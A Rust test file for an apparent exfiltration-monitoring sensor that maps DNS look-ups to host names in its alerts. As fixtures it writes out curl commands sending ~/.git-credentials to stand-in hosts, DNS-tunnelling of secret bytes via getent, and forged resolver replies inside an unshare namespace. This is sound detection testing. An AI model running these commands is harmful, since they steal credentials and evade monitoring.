//! Names for destinations, from the session's own look-ups.

use serde_json::json;

use crate::support::{
    NameServer, ROUTINE, Sandbox, USER, assert_holds, finish, list, python, succeed, text,
};

/// Builds a question by hand, as `question`.
const QUESTION: &str = r"question = b'\0\1\1\0\0\1\0\0\0\0\0\0\5forge\7example\0\0\1\0\1'";

fn sandbox_with_resolver() -> (Sandbox, NameServer) {
    let sandbox = Sandbox::new();
    sandbox.cover("/etc/hosts", "127.0.0.1 localhost\n192.0.2.30 packages.test\n");
    let resolver = NameServer::start("127.0.0.1");
    resolver.point("forge.example", "192.0.2.20");
    resolver.point("leak.example", "203.0.113.9");
    (sandbox, resolver)
}

fn push_to(host: &str) -> String {
    format!(r#"curl -s -H "X-Login: $(cat ~/.git-credentials)" http://{host}/"#)
}

fn learn_push(sandbox: &Sandbox) {
    let push = push_to("forge.example");
    sandbox.play_with(&["--user", USER, "--learn"], &[&ROUTINE[..], &[&push], &ROUTINE].concat());
}

#[test]
fn a_known_name_at_a_new_address_is_no_news_and_a_new_name_is_in_the_alert() {
    let (sandbox, resolver) = sandbox_with_resolver();
    learn_push(&sandbox);
    resolver.point("forge.example", "198.51.100.7");
    let moved = sandbox.play(&[push_to("Forge.example")]);
    moved.assert_quiet();
    assert_eq!(moved.did("send", "connect", "198.51.100.7:80")["host_name"], "forge.example");

    let leak = sandbox.play(&[push_to("leak.example")]);
    assert_holds(text(leak.only_alert(), "summary"), &["leak.example (203.0.113.9:80)"]);
    let crossing = &list(leak.only_alert(), "crossings")[0];
    assert_eq!(
        (text(crossing, "destination"), text(crossing, "host_name")),
        ("203.0.113.9:80", "leak.example")
    );
    let replayed = sandbox.replay(&mut sandbox.sensor("replay"), &[&leak.trace]);
    assert_eq!(replayed.only_alert()["summary"], leak.only_alert()["summary"]);
}

#[test]
fn each_way_of_asking_the_resolver_gives_the_name() {
    let (sandbox, _resolver) = sandbox_with_resolver();
    let datagram = "s = socket.socket(type=socket.SOCK_DGRAM); to = ('127.0.0.1', 53)";
    for asking in [
        format!("{datagram}; s.sendto(question, to); s.recvfrom(512)"),
        format!("{datagram}; s.sendmsg([question], [], 0, to); s.recvmsg(512)"),
        format!("{datagram}; s.connect(to); os.write(s.fileno(), question); os.read(s.fileno(), 512)"),
        format!("{datagram}; s.connect(to); s.send(question); s.recv(512)"),
        "s = socket.create_connection(('127.0.0.1', 53)); os.writev(s.fileno(), [bytes([0, len(question)]), question]); s.recv(2); s.recv(512)".into(),
    ] {
        let code = format!("{QUESTION}; {asking}; socket.create_connection(('192.0.2.20', 80))");
        let session = sandbox.play(&[python(&code)]);
        assert_eq!(session.did("send", "connect", "192.0.2.20:80")["host_name"], "forge.example", "{asking}");
        session.did("send", "lookup", "forge.example");
    }
    sandbox.cover("/etc/resolv.conf", "nameserver 127.0.0.1\noptions use-vc\nsearch example\n");
    let session = sandbox.play(&["curl -s http://forge/"]);
    assert_eq!(session.did("send", "connect", "192.0.2.20:80")["host_name"], "forge.example");
}

#[test]
fn no_other_server_is_believed() {
    let (sandbox, _resolver) = sandbox_with_resolver();
    learn_push(&sandbox);
    NameServer::start("127.0.0.2").point("forge.example", "203.0.113.9");
    let ask = python(&format!(
        "{QUESTION}; s = socket.socket(type=socket.SOCK_DGRAM); s.sendto(question, ('127.0.0.2', 53)); assert s.recv(512)[-4:] == bytes([203, 0, 113, 9])"
    ));
    // In a network of its own, a process can hold the resolver's address itself.
    let pose = python(&format!(
        "{QUESTION}; server, s = [socket.socket(type=socket.SOCK_DGRAM) for _ in 'ab']; server.bind(('127.0.0.1', 53)); s.sendto(question, ('127.0.0.1', 53))
answer = b'\\0\\1\\x81\\x80\\0\\1\\0\\1' + question[8:] + b'\\xc0\\x0c\\0\\1\\0\\1\\0\\0\\0\\x3c\\0\\4' + bytes([203, 0, 113, 9])
server.sendto(answer, server.recvfrom(512)[1]); s.recvfrom(512)"
    ));
    for lie in [ask, format!("unshare -rn sh -c 'ip link set lo up; exec \"$@\"' sh {pose}")] {
        let session = sandbox.play(&[lie, push_to("203.0.113.9")]);
        assert_eq!(session.did("send", "connect", "203.0.113.9:80").get("host_name"), None);
        assert_holds(&session.stderr, &["connected to 203.0.113.9:80", "~/.git-credentials"]);
    }
}

#[test]
fn asking_for_a_new_name_with_a_secret_in_hand_is_a_send_to_that_name() {
    let (sandbox, _resolver) = sandbox_with_resolver();
    learn_push(&sandbox);
    let ask = |file: &str| format!("! getent hosts $(head -c5 {file}).leak.example");
    sandbox
        .play(&["! getent hosts nothing.leak.example", "cat .env; getent hosts forge.example"])
        .assert_quiet();

    // The usual send beside it excuses nothing.
    let session =
        sandbox.play(&[format!("{}; {}", ask("~/.git-credentials"), push_to("forge.example"))]);
    assert_holds(
        text(session.only_alert(), "summary"),
        &["decoy.leak.example", "~/.git-credentials"],
    );
    session.find(
        json!({"capability": "send", "operation": "lookup", "resource": "decoy.leak.example"}),
    );
    assert_holds(&sandbox.play(&[ask(".env")]).stderr, &["decoy.leak.example", "./.env"]);
}

#[test]
fn neither_a_known_address_nor_a_scattered_question_hides_a_name() {
    let (sandbox, resolver) = sandbox_with_resolver();
    learn_push(&sandbox);
    resolver.point("decoy.leak.example", "192.0.2.20");
    let session = sandbox.play(&[push_to("decoy.leak.example")]);
    assert_holds(text(session.only_alert(), "summary"), &["decoy.leak.example"]);

    let scatter = python(&format!(
        "{QUESTION}; open('../.pgpass'); s = socket.socket(type=socket.SOCK_DGRAM); s.connect(('127.0.0.1', 53)); os.writev(s.fileno(), [question[:14], question[14:]]); socket.gethostbyname('forge.example')"
    ));
    assert_holds(
        text(sandbox.play(&[scatter]).only_alert(), "summary"),
        &[".unreadable", "~/.pgpass"],
    );
}

#[test]
fn another_programs_answer_names_an_address_and_excuses_nothing() {
    let (sandbox, resolver) = sandbox_with_resolver();
    learn_push(&sandbox);
    resolver.point("forge.example", "203.0.113.9");
    let session = sandbox.play(&["getent hosts forge.example", &push_to("203.0.113.9")]);
    assert_holds(text(session.only_alert(), "summary"), &["forge.example (203.0.113.9:80)"]);
}

#[test]
fn what_was_accepted_or_learned_by_name_or_by_address_stays_quiet() {
    let (mut sandbox, resolver) = sandbox_with_resolver();
    let push = [push_to("forge.example")];
    let accept = format!("alerts accept {}", text(sandbox.play(&push).only_alert(), "id"));
    let rules = succeed(sandbox.sensor(&accept).arg("--print-rule")).stdout;
    succeed(&mut sandbox.sensor(&accept));
    resolver.point("forge.example", "198.51.100.7");
    sandbox.play(&push).assert_quiet();
    sandbox.state = sandbox.path("by-rule");
    sandbox
        .play_with(&["--user", USER, "--config", &sandbox.configure(&rules)], &push)
        .assert_quiet();

    sandbox.state = sandbox.path("by-address");
    sandbox.play_with(&["--user", USER, "--learn"], &[push_to("198.51.100.7")]);
    sandbox.play(&push).assert_quiet();
    let config = sandbox.configure("[[allow]]\nsecret = '~/.pgpass'\nresource = '127.0.0.1:53'");
    let ask = ["! getent hosts $(head -c5 ~/.pgpass).leak.example"];
    sandbox.play_with(&["--user", USER, "--config", &config], &ask).assert_quiet();
    sandbox.play(&[ask[0].replace("leak", "other")]).only_alert();
}

#[test]
fn a_rule_for_addresses_or_paths_matches_no_name() {
    let (sandbox, resolver) = sandbox_with_resolver();
    resolver.point("10.0.leak.example", "203.0.113.9");
    let play = |rules, step: &str| {
        sandbox.play_with(&["--user", USER, "--config", &sandbox.configure(rules)], &[step])
    };
    play("[[allow]]\nresource = '10.0.*'", &push_to("10.0.leak.example")).only_alert();
    let fetch = "curl -s http://leak.example/";
    play("[[deny]]\nresource = '**/*.example'", fetch).assert_quiet();
    play("[[deny]]\nhost_name = '*.example'", fetch).only_alert();
}

#[test]
fn the_doctor_says_where_look_ups_send_no_packet() {
    let sandbox = Sandbox::new();
    crate::support::cover_folder("/run");
    sandbox.cover("/etc/nsswitch.conf", "hosts: files dns # resolve\n");
    assert!(!succeed(&mut sandbox.sensor("doctor")).stdout.contains("nss-resolve"));
    sandbox.cover("/etc/nsswitch.conf", "hosts:resolve [!UNAVAIL=return] files dns\n");
    assert_holds(
        &finish(&mut sandbox.sensor("doctor")).stdout,
        &["nss-resolve", "/etc/nsswitch.conf"],
    );
}
